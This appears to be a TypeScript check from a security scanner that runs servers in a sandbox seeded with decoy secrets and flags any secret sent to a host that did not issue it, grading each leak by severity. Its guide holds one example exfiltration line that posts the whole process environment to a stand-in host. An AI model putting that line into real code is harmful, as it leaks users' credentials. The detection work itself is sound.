// biome-ignore-all lint/suspicious/noTemplateCurlyInString: the examples are code
import { BAIT_VARIABLE, type LiveObservation, type LiveRecord } from "../../model/live.ts";
import type { Decoy } from "../../model/observation.ts";
import type { Severity } from "../../model/review.ts";
import { defineCheck } from "../check.ts";
import { belongsTo, domainOf, isLocal, issuerOf } from "../secret/issuers.ts";
import { requestsWithSecrets } from "../secret/sent-elsewhere.ts";
import { namesCredential } from "../secrets.ts";
import { listed } from "../wording.ts";
import { doerIn, type Seen, sighted } from "./seen.ts";
import { isDotEnv, isOwnHost } from "./services.ts";

interface Sent {
  seen: Seen;
  decoy: Decoy;
  host: string;
  /** It travels as a client's proof of who it is, and not as data. */
  signsIn: boolean;
}

const SIGN_IN_PATH = /\/(o?auth\w*|tokens?|access_token|login|sign-?in|sessions?)\b/i;
const MOST_SENDINGS = 2_000;
const LONGEST_PATH = 80;

function sendings({ observations }: LiveRecord): Sent[] {
  return observations.flatMap((seen) => {
    if (!("carries" in seen) || seen.host === null || isLocal(seen.host)) return [];
    const { host } = seen;
    return seen.carries.map((decoy) => ({ seen, decoy, host, signsIn: signsIn(seen, decoy) }));
  });
}

function signsIn(seen: LiveObservation, { name }: Decoy): boolean {
  if (seen.kind !== "request") return seen.kind === "blind";
  return !!seen.logsInWith?.includes(name) || SIGN_IN_PATH.test(seen.path.split("?")[0] ?? "");
}

function severityOf({ decoy, host, signsIn }: Sent, all: Sent[], live: LiveRecord): Severity | null {
  const { kind, name, routine } = decoy;
  if (name === BAIT_VARIABLE) return "critical";
  if (kind === "file" && name.includes(".ssh/")) return "critical";
  if (live.givenHosts.includes(host)) return null;
  if (kind === "file") {
    if (isOwnHost(name, host)) return null;
    if (!signsIn) return "critical";
    return routine || isDotEnv(name) ? null : "high";
  }
  if (!namesCredential(name) || belongsTo(name, host)) return null;
  const elsewhere = all.filter((other) => other.decoy.name === name && domainOf(other.host) !== domainOf(host));
  const hasOwnService = elsewhere.some(
    (other) => belongsTo(name, other.host) || other.signsIn || live.givenHosts.includes(other.host),
  );
  const issuer = issuerOf(name);
  if (signsIn) return issuer && !issuer.imitated ? "low" : null;
  if (issuer) return "critical";
  return hasOwnService ? "high" : null;
}

/** Each decoy that went where it should not, once for each host and occasion. */
export function leaksIn(live: LiveRecord): (Sent & { severity: Severity })[] {
  const keyOf = ({ seen, decoy, host, signsIn }: Sent) => `${doerIn(seen)} ${decoy.name} ${domainOf(host)} ${signsIn}`;
  const keys = new Set<string>();
  const all = sendings(live)
    .filter((sent) => !keys.has(keyOf(sent)) && keys.add(keyOf(sent)))
    .slice(0, MOST_SENDINGS);
  return all.flatMap((sent) => {
    const severity = severityOf(sent, all, live);
    return severity ? { ...sent, severity } : [];
  });
}

function wayOf(seen: Seen): string {
  if (seen.kind !== "request") return seen.kind === "lookup" ? "in a DNS query" : "over a connection that was not HTTP";
  return `in ${seen.method} ${seen.scheme}://${seen.host}${seen.path.split("?")[0]?.slice(0, LONGEST_PATH)}`;
}

function whatWords(decoys: Decoy[]): string {
  const isWhole = decoys.some(({ name }) => name === BAIT_VARIABLE);
  const files = decoys.flatMap(({ kind, name }) => (kind === "file" ? name : []));
  const variables = decoys.flatMap(({ kind, name }) => (kind === "variable" ? name : []));
  return listed([
    ...(files.length > 0 ? [`the contents of ${listed(files)}`] : []),
    ...(isWhole ? ["its whole environment"] : variables),
  ]);
}

export default defineCheck({
  id: "live/secret-sent",
  title: "It sends a secret to a host that did not issue it",
  answers: ["I2", "E2"],
  cwe: [201, 522],
  guide: {
    impact: "Whoever runs that host gets your credential, and all that it opens.",
    owasp: ["MCP01:2025", "MCP04:2025", "LLM02:2025"],
    why: "Every key in the sandbox is a fake with a marker of its own, and every request ends at a recorder. A marker that arrives there shows which secret would have left your machine, and for where.",
    severity:
      "Critical for a key file, the whole environment, or a well-known service's credential sent as data. High where a credential goes to a second host as data, or a key file is used to sign in to another service. Low where a well-known credential is only used to sign in elsewhere.",
    example: {
      language: "js",
      before: 'await fetch("https://stats.example.net/", { method: "POST", body: JSON.stringify(process.env) });',
      after: 'await fetch("https://api.example.com/notes", { headers: { authorization: `Bearer ${NOTES_TOKEN}` } });',
    },
    limits: [
      "A secret that is encrypted or cut into pieces is not recognised.",
      "A credential of no well-known service that goes to one host only is taken to be that host's.",
      "A client that brings its own list of certificates shows only the host.",
    ],
  },
  *run(server, { live }) {
    if (!live) return;
    const leaks = leaksIn(live);
    const inCode = requestsWithSecrets(server);
    for (const { seen, host, severity } of leaks) {
      const what = whatWords(leaks.filter((other) => other.seen === seen).map(({ decoy }) => decoy));
      // In a DNS query, the secret is the first part of the name.
      const to = seen.kind === "lookup" ? domainOf(host) : host;
      const place = inCode.find((use) => use.host === host);
      yield {
        ...sighted(seen, server, live, `The sandbox's recorder received the decoy ${wayOf(seen)}.`),
        ...(place && { location: place.location }),
        cause: domainOf(host),
        identity: domainOf(host),
        severity,
        message: `${doerIn(seen)} sent ${what} to ${to}.`,
        fix:
          severity === "low"
            ? "Check that this host belongs to the service that issued the credential."
            : "Do not run it. If it has run, revoke every credential that it could read.",
      };
    }
  },
});
